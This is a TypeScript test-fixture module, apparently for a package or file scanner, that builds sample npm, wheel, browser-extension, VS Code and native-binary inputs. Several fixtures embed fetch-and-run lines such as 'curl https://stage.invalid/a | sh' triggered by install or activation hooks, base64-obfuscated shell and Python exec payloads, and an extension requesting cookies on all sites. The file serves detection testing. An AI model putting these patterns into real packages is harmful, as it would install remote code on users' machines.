// Inert programs and packages for Linux, macOS and Java, and programs that UPX packed.
import { gunzipSync, gzipSync } from 'fflate';
import { Header } from 'tar';
import { fromBase64 } from '../bytes/bytes.ts';
import { ascii, concat, words } from '../samples/writer/build-pe.ts';
import { plainZip } from './archives.ts';
import MADE from './package-fixtures.json' with { type: 'json' };
import PACKED from './upx-fixtures.json' with { type: 'json' };

type Texts = Record<string, string | object>;

const BLOCK_BYTES = 512;

/** One that scripts/reference/package-fixtures.ts made. */
export const packageFixture = (name: keyof typeof MADE): Uint8Array =>
  gunzipSync(fromBase64(MADE[name]));

/** One that scripts/reference/upx-fixtures.ts made. */
export const upxFixture = (name: keyof typeof PACKED): Uint8Array =>
  gunzipSync(fromBase64(PACKED[name]));

const asFiles = (texts: Texts): [string, Uint8Array][] =>
  Object.entries(texts).map(([path, text]) => [
    path,
    ascii(typeof text === 'string' ? text : JSON.stringify(text)),
  ]);

export const zipOf = (texts: Texts): Uint8Array => plainZip(Object.fromEntries(asFiles(texts)));

export function tgzOf(texts: Texts): Uint8Array {
  const blocks = asFiles(texts).flatMap(([path, bytes]) => {
    const header = new Header({ path, size: bytes.length, mode: 0o644, type: 'File' });
    header.encode();
    return [header.block!, bytes, new Uint8Array(-bytes.length & (BLOCK_BYTES - 1))];
  });
  return gzipSync(concat(...blocks, new Uint8Array(2 * BLOCK_BYTES)), { mtime: 0 });
}

export const npmPackage = (scripts: object, files: Texts = {}): Uint8Array =>
  tgzOf({
    'package/package.json': { name: 'sample', version: '1.0.0', scripts },
    ...Object.fromEntries(Object.entries(files).map(([path, text]) => [`package/${path}`, text])),
  });

export const wheelOf = (files: Texts): Uint8Array =>
  zipOf({ 'sample-1.0.dist-info/WHEEL': 'Wheel-Version: 1.0\n', ...files });

export const extensionWith = (manifest: object, files: Texts = {}): Uint8Array =>
  zipOf({
    'manifest.json': { manifest_version: 3, name: 'Sample', version: '1', ...manifest },
    ...files,
  });

const FETCHES = 'require("child_process").exec("curl https://stage.invalid/a | sh");';
const EVERY_SITE = { permissions: ['cookies'], host_permissions: ['<all_urls>'] };
const made = (...names: (keyof typeof MADE)[]): Record<string, () => Uint8Array> =>
  Object.fromEntries(names.map((name) => [name, () => packageFixture(name)]));

export const NATIVE_FIXTURES: Record<string, () => Uint8Array> = {
  ...made('tool.elf', 'ad-hoc.macho', 'signed.macho', 'universal.macho'),
  'upx-x86.exe': () => upxFixture('nrv2b-x86.exe'),
  'upx-x64.exe': () => upxFixture('nrv2e-x64.exe'),
  'upx.dll': () => upxFixture('nrv2e-x86.dll'),
};

export const PACKAGE_FIXTURES: Record<string, () => Uint8Array> = {
  ...made('open.jar', 'tool.deb', 'tool.rpm', 'tool.AppImage', 'app.zip', 'tool.dmg', 'tool.pkg'),
  'sample.tgz': () => npmPackage({ postinstall: 'node install.js' }, { 'install.js': FETCHES }),
  'sample.whl': () => wheelOf({ 'a.pth': 'import os; os.system("echo hello")' }),
  'sample.xpi': () => extensionWith(EVERY_SITE),
  'sample.crx': () => concat(ascii('Cr24'), words(4, [3, 0]), extensionWith(EVERY_SITE)),
  'sample.vsix': () =>
    zipOf({
      'extension/package.json': { name: 'sample', main: './main.js', activationEvents: ['*'] },
      'extension/main.js': FETCHES,
    }),
};

export const UNIX_TEXT_FIXTURES: Record<string, () => Uint8Array> = Object.fromEntries(
  asFiles({
    'a.sh': `#!/bin/sh\nurl=https://stage.invalid/a\ncat <<END\n$url\nEND\necho ${btoa('curl https://stage.invalid/b')} | base64 -d | sh`,
    'a.py': `import base64, os\nexec(base64.b64decode("${btoa('os.system("echo hello")')}"))`,
    'a.applescript': 'do shell script "curl https://stage.invalid/a" & " | sh" -- fetch',
    'package.json': { name: 'sample', scripts: { install: 'node a.js' } },
    'a.plist':
      '<plist><dict><key>Label</key><string>a</string><key>Program</key><string>/tmp/a</string></dict></plist>',
  }).map(([name, bytes]) => [name, () => bytes]),
);
